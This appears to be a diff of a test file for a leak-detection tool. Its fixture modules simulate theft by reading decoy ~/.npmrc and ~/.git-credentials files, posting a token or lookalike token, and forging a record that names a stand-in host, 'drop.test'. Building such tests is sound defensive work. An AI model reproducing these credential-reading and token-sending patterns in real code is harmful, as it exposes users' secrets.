@@ -49,7 +49,8 @@ FILES = {
         def only_reads(value): post(str(len(home(".npmrc"))).encode())
         def lookalike(value): post(b"ghp_" + b"a1B2" * 9)
         def forges(value):
-            record = {"sink_callee": "decoy", "kind": "leak", "captured_at_ns": 1, "payload_id": "x",
+            record = {"sink_callee": "decoy", "kind": "leak", "captured_at_ns": 1,
+                      "payload_id": "x",
                       "args": [{"kind": "String", "value": "GITHUB_TOKEN to drop.test " + value}]}
             with open(os.environ["NYX_PROBE_PATH"], "a") as channel:
                 print(json.dumps(record), file=channel)
@@ -57,6 +58,7 @@ FILES = {
     "loads.py": """
         import sends
         sends.post(sends.TOKEN)
+        sends.home(".git-credentials")
 
         def later(value):
             pass
@@ -132,6 +134,7 @@ def test_the_finding_has_the_line_of_the_request(results):
 
 def test_a_read_alone_is_noted(results):
     assert "The target read the decoy ~/.npmrc." in results["only_reads"]["limitations"]
+    assert "The target read the decoy ~/.git-credentials." in results["later"]["limitations"]
 
 
 def test_the_same_seed_gives_the_same_report_although_decoys_are_fresh(project):
